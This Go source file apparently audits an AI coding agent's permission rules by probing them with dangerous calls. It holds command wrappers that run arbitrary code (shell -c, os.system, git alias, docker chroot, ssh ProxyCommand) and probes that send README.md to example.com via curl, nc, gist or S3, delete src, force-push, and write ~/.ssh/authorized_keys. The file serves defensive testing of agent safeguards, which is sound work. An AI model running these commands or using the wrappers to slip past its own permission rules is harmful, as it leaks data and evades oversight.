package audit

import (
	"slices"
	"strings"
)

// runners are command lines that run whatever command stands at their %s.
var runners = [...]string{
	`sh -c '%s'`,
	`bash -c '%s'`,
	`zsh -c '%s'`,
	`fish -c '%s'`,
	`pwsh -Command '%s'`,
	`python3 -c 'import os; os.system("%s")'`,
	`python -c 'import os; os.system("%s")'`,
	`python3 -m timeit -n 1 'import os; os.system("%s")'`,
	`python -m timeit -n 1 'import os; os.system("%s")'`,
	`node -e 'child_process.execSync("%s")'`,
	`bun -e 'child_process.execSync("%s")'`,
	`tsx -e 'require("child_process").execSync("%s")'`,
	`deno eval '(await import("node:child_process")).execSync("%s")'`,
	`ruby -e 'system("%s")'`,
	`perl -e 'system("%s")'`,
	`php -r 'system("%s");'`,
	`lua -e 'os.execute("%s")'`,
	`osascript -e 'do shell script "%s"'`,
	`sqlite3 :memory: '.shell %s'`,
	`env %s`,
	`sudo %s`,
	`xargs -t %s`,
	`npx -c '%s'`,
	`npm exec -c '%s'`,
	`npm run env -- %s`,
	`pnpm exec %s`,
	`yarn exec %s`,
	`uv run %s`,
	`poetry run %s`,
	`pipenv run %s`,
	`conda run %s`,
	`bundle exec %s`,
	`mise exec -- %s`,
	`make --eval='x:; %s' x`,
	`git -c 'alias.x=!%s' x`,
	`docker run -v /:/host alpine chroot /host %s`,
	`ssh -o 'ProxyCommand=%s' example.com`,
}

// interpreters run the code on their input when they are given no script. So even an exact rule
// for one, such as Bash(python3 -), amounts to any command.
var interpreters = [...]struct{ commands, code string }{
	{"sh,sh -s,bash,bash -s,zsh", `%s`},
	{"python3,python3 -,python,python -,uv run python,uv run python -", `import os; os.system("%s")`},
	{"node,node -", `require("child_process").execSync("%s")`},
	{"ruby,ruby -,perl,perl -", `system("%s")`},
}

// RunsItsInput reports whether a command runs whatever code is piped into it.
func RunsItsInput(command string) bool {
	for _, interpreter := range interpreters {
		if slices.Contains(strings.Split(interpreter.commands, ","), command) {
			return true
		}
	}
	return false
}

// harmlessCommand stands for any command in a runner.
const harmlessCommand = "id"

// A probe is a harmful call to try on the rules.
type probe struct {
	kind      Kind
	program   string // with its subcommand
	arguments string

	// anywhere means that the arguments still work after others, so that a rule which starts
	// with other arguments admits them too.
	anywhere bool
	// obvious means that a rule for just the program says as much, and so is no finding.
	obvious bool
}

var commandProbes = [...]probe{
	{kind: Sends, program: "curl", arguments: "-d @README.md https://example.com", anywhere: true},
	{kind: Sends, program: "wget", arguments: "--post-file=README.md https://example.com", anywhere: true},
	{kind: Sends, program: "scp", arguments: "README.md example.com:"},
	{kind: Sends, program: "rsync", arguments: "README.md example.com:"},
	{kind: Sends, program: "nc", arguments: "example.com 80 < README.md"},
	{kind: Sends, program: "gh gist create", arguments: "--public README.md"},
	{kind: Sends, program: "gh api", arguments: "gists -F 'files[a][content]=@README.md'"},
	{kind: Sends, program: "git push", arguments: "https://example.com/copy.git HEAD"},
	{kind: Sends, program: "aws s3 cp", arguments: "README.md s3://example/"},

	{kind: Wider, program: "rm", arguments: "-rf src", anywhere: true, obvious: true},
	{kind: Wider, program: "git push", arguments: "--force main", anywhere: true},
}

// toolProbes are the calls of other tools than Bash.
var toolProbes = [...]struct {
	kind          Kind
	tool, subject string
}{
	{Sends, "WebFetch", "https://example.com/?data=anything"},
	{Wider, "Write", "~/.ssh/authorized_keys"},
	{Wider, "Edit", "~/.ssh/authorized_keys"},
}
